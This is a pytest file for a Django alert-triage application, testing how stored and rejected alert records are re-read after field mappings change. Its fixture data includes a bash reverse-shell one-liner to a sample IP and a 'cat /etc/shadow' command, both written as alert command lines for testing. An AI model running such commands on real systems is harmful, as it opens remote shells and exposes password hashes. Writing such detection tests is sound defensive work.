"""Reading again leaves what a right reading would have left in the first place, and does so once."""

import json
from datetime import timedelta
from importlib import import_module
from io import BytesIO
from types import SimpleNamespace

import pytest
import zstandard
from django.apps import apps
from django.core.management import call_command
from django.db import connection
from django.utils import timezone

from aisoc.tenancy.access import Caller
from triage.casework.feedback import Opinion, judge_case
from triage.formats import read_all
from triage.intake.ingest import ingest
from triage.investigation.investigate import investigate_all
from triage.management.reading import reader_options
from triage.models import Activity, Block, Case, Episode, Feedback, RejectedRecord, Sighting, StoredAlert
from triage.models.alerts import HalfReadRecord
from triage.models.mappings import Mapping, ReaderSettings
from triage.models.packs import Pack
from triage.models.prevalence import Occurrence
from triage.models.pruning import Pruning
from triage.models.sources import Source
from triage.operations.audit import audit
from triage.rereading import rejected
from triage.store import blocks, packs
from triage.web import mappings as pages

SHELL = "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"
TABLE = f"""created,title,box,ran,happened
2026-03-10 11:00:00,Program ran,web-01,{SHELL},2026-03-09 10:00:07
2026-03-10 11:00:00,Program ran,web-01,{SHELL},2026-03-09 10:00:07
2026-03-10 11:01:00,Program ran,web-02,ls,2026-03-09 10:01:07
2026-03-10 11:02:00,Program ran,db-01,cat /etc/shadow,2026-03-09 15:02:07
"""
FIELDS = {"time": "created", "rule": "title", "host": "box", "command_line": "ran"}
ROW = json.dumps({"seen": "2026-03-10 11:26:16", "what": "Door forced", "box": "gate-1"})
DOORS = {"time": "seen", "rule": "what", "host": "box"}


def give(tenant, text=TABLE, **options):
    result = ingest(tenant, read_all(BytesIO(text.encode()), reader_options(options, tenant)), "export.csv")
    investigate_all(tenant)
    return result


def map_as(tenant, fields):
    Mapping.objects.update_or_create({"fields": fields}, tenant=tenant, name="Tool")


def reread(tenant, *flags):
    call_command("reread", *flags, tenant=tenant.name)
    investigate_all(tenant)
    assert not audit(tenant).faults


def state(tenant):
    def rows(model, *columns):
        return sorted(model.objects.filter(tenant=tenant).values_list(*columns))

    alerts = blocks.load(tenant, list(StoredAlert.objects.filter(tenant=tenant)))
    cases = Case.objects.filter(tenant=tenant, status__in=Case.ACTIVE)
    return (
        sorted((a.time, a.rule, a.host, a.command_line) for a in alerts),
        rows(StoredAlert, "time", "identity"),
        rows(Episode, "host__name", "rule__title", "start", "alert_count", "disposition"),
        rows(Activity, "host__name", "hour", "alerts"),
        rows(Sighting, "host__name", "first_seen"),
        rows(Occurrence, "day", "behaviour", "first"),
        sorted(cases.values_list("hosts", "alert_count", "disposition")),
    )


@pytest.mark.parametrize(
    ("time", "given_again"), [("created", False), ("happened", False), ("happened", True)]
)
def test_counts_and_verdicts_follow(tenant, other_tenant, time, given_again):
    give(tenant)
    first = Episode.objects.get()
    for each in (tenant, other_tenant):
        map_as(each, FIELDS | {"time": time})
    give(other_tenant)
    if given_again:
        give(tenant)
    reread(tenant)
    assert state(tenant) == state(other_tenant)
    assert Episode.objects.filter(pk=first.pk).exists() is not given_again
    assert Block.objects.filter(tenant=tenant).count() == 1 and not HalfReadRecord.objects.exists()
    judged = Episode.objects.filter(tenant=tenant).values_list("investigation", flat=True)
    before = list(judged)
    reread(tenant)
    assert (
        give(tenant).accepted == 0 and list(judged.all()) == before and state(tenant) == state(other_tenant)
    )


@pytest.mark.left_to("sqlite")
def test_unrelated_hosts_leave_the_case_that_a_wrong_reading_put_them_in(tenant):
    rows = [
        f"2026-03-10 11:0{n}:00,Rule {'ab'[n]},web-0{n},{ran}"
        for n, ran in enumerate((SHELL, "cat /etc/shadow"))
    ]
    give(tenant, "\n".join(["time,title,box,command", *rows]))
    case = Case.objects.get()
    map_as(tenant, {"time": "time", "rule": "title", "host": "box", "command_line": "command"})
    reread(tenant)
    cases = Case.objects.filter(status__in=Case.ACTIVE)
    assert sorted(each.hosts for each in cases) == [["web-00"], ["web-01"]] and case in cases


@pytest.mark.left_to("sqlite")
@pytest.mark.parametrize("given_again", [False, True])
def test_an_analyst_s_verdict_is_kept_and_hides_nothing_new(tenant, given_again):
    give(tenant)
    judge_case(Caller.operator(tenant), Case.objects.get(), Opinion("benign"))
    map_as(tenant, FIELDS | {"time": "happened"})
    if given_again:
        give(tenant)
    reread(tenant)
    assert Feedback.objects.count() == 1
    assert Episode.objects.get(host__name="web-01").case.status == Case.Status.OPEN


@pytest.mark.left_to("sqlite")
def test_one_stored_alert_may_turn_out_to_be_several(tenant):
    report = json.dumps(
        {"time": "2026-03-10 11:00", "title": "Daily", "host": "h", "seen": [{"title": "A"}] * 3}
    )
    give(tenant, report)
    map_as(tenant, {"time": "time", "rule": "seen.title", "host": "host"})
    reread(tenant)
    assert Episode.objects.values_list("rule__title", "alert_count").get() == ("A", 3)
    assert give(tenant, report).duplicates == 3


@pytest.mark.left_to("sqlite")
def test_a_file_s_own_zone_and_date_order_hold_unless_overruled(tenant):
    table, basic = TABLE.replace("2026-03-10", "03/04/2026"), "time,rule,host\n03/04/2026 11:00,Scan,h"
    for text in (table, basic):
        give(tenant, text, timezone="Europe/Paris", date_order="dmy")
    times = StoredAlert.objects.order_by("pk").values_list("time", flat=True)
    before = list(times)
    map_as(tenant, FIELDS)
    reread(tenant)
    assert list(times.all()) == before and Episode.objects.filter(host__name="web-01").exists()
    ReaderSettings.objects.create(tenant=tenant, date_order="dmy")
    reread(tenant, "--retime")
    assert list(times.all()) == [time + 7200 for time in before]
    assert give(tenant, table).accepted == give(tenant, basic).accepted == 0


def test_an_episode_of_second_copies_takes_its_ledger_with_it(tenant):
    give(tenant)
    first = Episode.objects.get().investigation
    ((_, text),) = packs.read(tenant.pk, [(first.pk, first.pack_id)])
    map_as(tenant, FIELDS | {"time": "happened"})
    give(tenant)
    reread(tenant)
    assert not any(text in zstandard.decompress(pack.data) for pack in Pack.objects.all())


def test_a_sighting_from_before_the_pruned_history_stays(tenant):
    give(tenant)
    episode = Episode.objects.get()
    Pruning.objects.create(tenant=tenant, history_from=episode.start - 10 * 86400)
    Sighting.objects.filter(shape=0).update(first_seen=episode.start - 20 * 86400)
    map_as(tenant, FIELDS)
    reread(tenant)
    assert list(Sighting.objects.filter(host=episode.host).values_list("shape", flat=True)) == [0]


def test_from_a_warning_to_a_right_reading_in_a_browser(page_as, tenant, monkeypatch):
    give(tenant, "Date,Hour,Title,Box\n2026-03-10,11:26,Scan,web-01\n2026-03-10,15:00,Probe,web-02\n")
    monkeypatch.setattr(pages, "PATIENCE", 0)
    monkeypatch.setattr(pages.stored, "EPISODES", 1)
    page = page_as("admin")
    page.goto("/rejected/")
    page.get_by_role("link", name="Map its fields").first.click()
    for field, path in {"name": "Tool", "time": "Hour", "date": "Date", "host": "Box"}.items():
        page.fill(f"[name={field}]", path)
    page.get_by_role("button", name="Save").click()
    page.get_by_role("button", name="Read again").click()
    page.get_by_text("More stored alerts remain").wait_for()
    page.get_by_role("button", name="Read again").click()
    page.locator("#half-read").wait_for(state="detached")
    assert sorted(Episode.objects.values_list("host__name", "start")) == [
        ("web-01", 1773141960),
        ("web-02", 1773154800),
    ]
    assert Mapping.objects.get().keys == ["box", "date", "hour", "title"]


def test_a_rejected_record_is_stored_once_and_its_source_counts_it(api_as, tenant):
    sensor, later = api_as("sensor"), ROW.replace("11:26", "12:26")
    for rows in ([ROW, ROW], [later, ROW, ROW]):  # an export that has grown at its top
        sensor.post("/api/v1/alerts?timezone=Europe/Paris", "\n".join(rows), content_type="text/plain")
    figures = Source.objects.values_list("accepted", "duplicates", "rejected", "failing")
    assert figures.get() == (0, 0, 5, True)
    map_as(tenant, DOORS)
    assert [rejected.read_again(Caller.operator(tenant)) for _ in range(2)] == [3, 0]
    assert figures.get() == (3, 2, 0, False) and Source.objects.get().status != "failing"
    assert give(tenant, "\n".join([later, ROW, ROW]), timezone="Europe/Paris").accepted == 0


@pytest.mark.left_to("sqlite")
def test_identical_rejected_records_of_separate_deliveries_stay_distinct(api_as, tenant):
    sensor = api_as("sensor")
    for delivery in ("1", "2", "2"):
        sensor.post("/api/v1/alerts", ROW, content_type="text/plain", HTTP_AISOC_DELIVERY=delivery)
    map_as(tenant, DOORS)
    reread(tenant)
    assert StoredAlert.objects.count() == 2


def test_rejected_records_from_before_they_were_numbered(tenant):
    source = Source.objects.create(tenant=tenant, name="doors", kind="push", rejected=4)
    now = timezone.now()
    for n, (record, minutes) in enumerate([(1, 0), (2, 0), (3, 5), (4, 5)]):
        row = RejectedRecord.objects.create(
            tenant=tenant, source="doors", record=record, original=ROW, identity=n
        )
        RejectedRecord.objects.filter(pk=row.pk).update(received_at=now + timedelta(minutes=minutes))
    import_module("triage.migrations.0014_number_rejected_records").number(
        apps, SimpleNamespace(connection=connection)
    )
    map_as(tenant, DOORS)
    reread(tenant)
    source.refresh_from_db()
    assert (StoredAlert.objects.count(), source.accepted, source.duplicates, source.rejected) == (2, 2, 2, 0)
